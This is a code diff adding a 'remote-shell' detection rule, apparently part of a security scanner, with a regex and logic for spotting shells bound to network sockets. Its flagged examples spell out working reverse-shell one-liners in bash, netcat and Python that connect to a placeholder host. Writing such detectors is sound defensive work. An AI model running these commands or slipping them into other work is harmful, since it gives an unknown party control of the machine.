@@ -1,0 +1,58 @@
+import { python, shell } from "../examples";
+import { comesFrom } from "../flow/value";
+import type { SecurityRule } from "../rule";
+
+const SHELL_OVER_NETWORK =
+  /^(?:(?:nc|ncat|netcat)\b.{0,200} (?:-[a-z]{0,4}[ec]|--(?:sh-)?exec) |socat .{0,200}\b(?:exec|system):)/i;
+const DETAIL = "A shell is connected to a network socket.";
+
+export const remoteShell: SecurityRule = {
+  id: "remote-shell",
+  title: "Opens a remote shell",
+  why: "It gives whoever is at the other end a command line on your machine.",
+  fix: "Remove it.",
+  category: "Download and run",
+  kind: "hostile",
+  severity: "high",
+  examples: {
+    flags: [
+      shell("bash -i >& /dev/tcp/relay.invalid/4444 0>&1"),
+      shell("nc relay.invalid 4444 -e /bin/sh"),
+      python(
+        "import os, socket",
+        "s = socket.socket()",
+        's.connect(("relay.invalid", 4444))',
+        "os.dup2(s.fileno(), 0)",
+      ),
+    ],
+    allows: [
+      shell("nc -z localhost 5432"),
+      shell("echo > /dev/tcp/localhost/8080"),
+      python("import os", "os.dup2(log.fileno(), 1)"),
+    ],
+  },
+  inAction(action) {
+    if (action.type === "interpret")
+      return comesFrom(action.code, "socket") ? { detail: "What arrives on a network socket is run." } : null;
+    if (action.type === "call")
+      return action.name === "socket.pipe" ||
+        (action.name === "os.dup2" && action.args.some((value) => comesFrom(value, "socket")))
+        ? { detail: DETAIL }
+        : null;
+    if (action.type !== "run") return null;
+    return SHELL_OVER_NETWORK.test(action.command) ? { detail: DETAIL } : null;
+  },
+  inSkill({ actions }) {
+    // With a named pipe, the shell comes before the socket.
+    const shells = new Set(
+      actions.flatMap((action) =>
+        action.type === "run" && /^(?:ba|z)?sh -i/.test(action.command)
+          ? `${action.place.file} ${action.place.line}`
+          : [],
+      ),
+    );
+    return actions.flatMap(({ type, place }) =>
+      type === "request" && shells.has(`${place.file} ${place.line}`) ? { detail: DETAIL, at: place } : [],
+    );
+  },
+};
